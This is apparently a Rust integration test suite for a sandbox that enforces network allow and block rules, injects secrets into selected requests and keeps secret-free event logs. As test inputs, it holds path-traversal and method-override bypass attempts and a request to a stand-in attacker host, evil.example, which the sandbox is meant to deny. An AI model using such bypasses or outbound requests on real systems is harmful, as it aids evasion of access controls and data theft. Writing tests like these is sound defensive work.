//! Rules with methods and paths, secrets from commands, and the events that they leave.

use std::fs;
use std::io::{BufRead, BufReader};
use std::process::Stdio;

use clawk_lab::{HttpsServer, Lab, Reply, TestCa};
use serde_json::{Value, json};

use crate::fixture::{Outcome, Project, Pty, assert_contains};

const STATUS: &str = "curl -so /dev/null -w '%{http_code} ' --path-as-is";

/// The server repeats the key that it gets.
fn serve(lab: &Lab, ca: &TestCa, project: &mut Project) -> HttpsServer {
    project.env.push(("SSL_CERT_FILE", ca.path().into()));
    let listener = lab.name("api.test").name("other.test").listen(443);
    HttpsServer::start(listener, ca, &["api.test", "other.test"], |request| {
        Reply::new(200, request.header("x-api-key").unwrap_or("ok"))
    })
}

fn seen(server: &HttpsServer) -> Vec<String> {
    server.requests().iter().map(|it| format!("{} {}", it.method, it.target)).collect()
}

#[test]
fn only_what_a_rule_covers_reaches_the_server_in_any_spelling_and_rules_change_live() {
    let lab = Lab::enter();
    let ca = TestCa::generate();
    let mut project = Project::new();
    let server = serve(&lab, &ca, &mut project);
    let plain = lab.serve_http(80, "plain");
    project.up_with("sandbox ( network (\nallow api.test GET,HEAD /v1/**\nallow other.test\n) )");

    let statuses = project.sh(&format!(
        "for version in --http1.1 --http2; do {STATUS} $version \
            https://api.test/v1/a https://api.test/v1/../admin https://api.test/v1/%2e%2e/admin \
            -o /dev/null -o /dev/null; done
        {STATUS} -H 'X-HTTP-Method-Override: DELETE' https://api.test/v1/a http://api.test/v1/a -o /dev/null
        {STATUS} http://api.test/v1/a"
    ));
    assert_eq!(statuses, "200 403 403 200 403 403 403 403 200");
    assert_eq!((seen(&server), plain.connections()), (vec!["GET /v1/a".to_owned(); 2], 2));

    let post =
        || project.script("curl -sS --fail-with-body -d x 'https://api.test/v2/it?token=hush' >&2");
    let said = post().fails_with(22);
    let rule = "api.test:443 POST /v2/it";
    assert_eq!(said.matches(&format!("clawk network allow repo '{rule}'")).count(), 2, "{said}");
    let denial = &project.json(&["network", "denials"])["denials"][0];
    assert_eq!([&denial["request"], &denial["allow_with"]], ["POST /v2/it", rule]);
    project.clawk(&["network", "allow", rule]).succeeds();
    post().succeeds();

    // A client that trusts only the server's own authority sees whether a host is decrypted.
    fs::copy(ca.path(), project.repo.join("ca.pem")).unwrap();
    let pinned = || project.script("curl -sS --capath /none --cacert ca.pem https://other.test/");
    pinned().succeeds();
    project.clawk(&["network", "block", "other.test DELETE"]).succeeds();
    pinned().fails_with(60);
    let statuses = format!("{STATUS} https://other.test/; {STATUS} -X DELETE https://other.test/");
    assert_eq!(project.sh(&statuses), "200 403");
    project.clawk(&["down"]).succeeds();
    assert_contains(
        &project.clawk(&["network", "denials"]).succeeds(),
        "DELETE /: block other.test",
    );
}

mod host_tools {
    use super::*;

    #[test]
    fn a_watcher_lets_a_request_out_once_or_always() {
        let lab = Lab::enter();
        let ca = TestCa::generate();
        let mut project = Project::new();
        let server = serve(&lab, &ca, &mut project);
        project.clawk(&["up", "--allow", "api.test GET"]).succeeds();
        let mut pty = Pty::new(24, 200);
        let mut watch = pty.spawn(project.clawk(&["network", "watch"]));
        pty.expect("wait for you");
        let mut puts = project
            .script(&format!("for n in 1 2 3 4; do {STATUS} -X PUT https://api.test/a; done"));
        let puts = puts.stdout(Stdio::piped()).stderr(Stdio::null()).spawn().unwrap();
        for answer in ["o\r", "d\r", "a\r"] {
            pty.expect("PUT /a to api.test: no rule allows it");
            pty.expect("[d] ");
            pty.press(answer);
        }
        assert_eq!(puts.wait_with_output().unwrap().stdout, b"200 403 200 200 ");
        assert_eq!(server.requests().len(), 3);

        project.clawk(&["network", "remove", "api.test:443 PUT /a"]).succeeds();
        let mut put = project
            .script("curl -fs -X PUT https://api.test/a")
            .stderr(Stdio::null())
            .spawn()
            .unwrap();
        pty.expect("[d] ");
        pty.press("b\r");
        assert_eq!(put.wait().unwrap().code(), Some(22));
        assert_contains(
            &project.sh("curl -s -X PUT https://api.test/a"),
            "until `clawk network remove`",
        );

        // Like a new `deny`, this needs no reload.
        project.write("clawk.mod", "sandbox ( network ( use strict ) )");
        project.sh("true");
        assert_eq!(project.json(&["status"])["strict"], true);
        project.clawk(&["down"]).succeeds();
        assert!(watch.wait().unwrap().success());
    }

    #[test]
    fn a_secret_comes_from_a_command_for_some_requests_and_the_events_hold_none_of_it() {
        const VALUE: &str = "tok-41d8cd98f00b";
        let lab = Lab::enter();
        let ca = TestCa::generate();
        let mut project = Project::new();
        let server = serve(&lab, &ca, &mut project);
        let runs = project.outside().join("runs");
        project.host_program("vault", &format!("#!/bin/sh\necho >>{runs:?}; echo {VALUE}"));
        let apply = |secrets: &str| {
            project.write("../own.mod", &format!("namespace default ( secrets ( {secrets} ) )"));
            project.clawk(&["apply", "-f", "../own.mod"]).succeeds();
        };
        apply(r#"TOKEN api.test GET /v1/** from "vault""#);
        // A repository cannot send that value elsewhere.
        project.up_with("sandbox ( network ( allow *.test ) secrets ( TOKEN other.test ) )");
        let mut follow =
            project.clawk(&["events", "-f", "--json"]).stdout(Stdio::piped()).spawn().unwrap();
        assert!(!runs.exists());

        let curl = r#"curl -sH "x-api-key: $TOKEN""#;
        let echoes = project.sh(&format!(
            "echo $TOKEN; {curl} -w '\\n' https://api.test/v1/a https://api.test/v1/b https://api.test/v2 https://other.test/v1/a"
        ));
        let placeholder = echoes.lines().next().unwrap();
        assert_eq!(echoes, [placeholder; 5].join("\n"));
        let keys = || {
            Vec::from_iter(server.requests().iter().map(|it| it.header("x-api-key") == Some(VALUE)))
        };
        assert_eq!(keys(), [true, true, false, false]);
        assert_eq!(fs::read(&runs).unwrap(), b"\n");

        apply(r#"TOKEN api.test from "echo locked >&2; exit 1""#);
        let said = project.script(&format!("{curl} -f https://api.test/v1/a")).fails_with(22);
        assert_contains(
            &said,
            "the `from` command of the secret TOKEN has failed (exit status: 1): locked",
        );
        project.script("curl -s https://evil.example/hush").fails_with(7);
        project.clawk(&["checkpoint", "--tag", "mark"]).succeeds();
        project.clawk(&["down"]).succeeds();
        let table = project.clawk(&["events"]).succeeds();
        project.clawk(&["destroy"]).succeeds();

        let lines: Vec<_> =
            BufReader::new(follow.stdout.take().unwrap()).lines().map(Result::unwrap).collect();
        assert!(follow.wait().unwrap().success());
        assert_eq!(lines.len(), table.lines().count());
        assert!(lines.iter().all(|it| !it.contains(VALUE) && !it.contains("hush")), "{table}");
        let mut events = lines.iter().map(|line| serde_json::from_str::<Value>(line).unwrap());
        for wanted in [
            json!({ "event": "started", "schema": "1" }),
            json!({ "event": "command", "program": "sh" }),
            json!({ "event": "opened", "host": "api.test" }),
            json!({ "event": "secret", "name": "TOKEN", "host": "api.test" }),
            json!({ "event": "exited", "status": 22 }),
            json!({ "event": "denied", "host": "evil.example" }),
            json!({ "event": "checkpoint", "tag": "mark" }),
            json!({ "event": "stopped", "reason": "down" }),
        ] {
            let fields = wanted.as_object().unwrap();
            assert!(
                events.any(|it| fields.iter().all(|(key, value)| it[key] == *value)),
                "{wanted}\n{table}"
            );
        }
    }
}
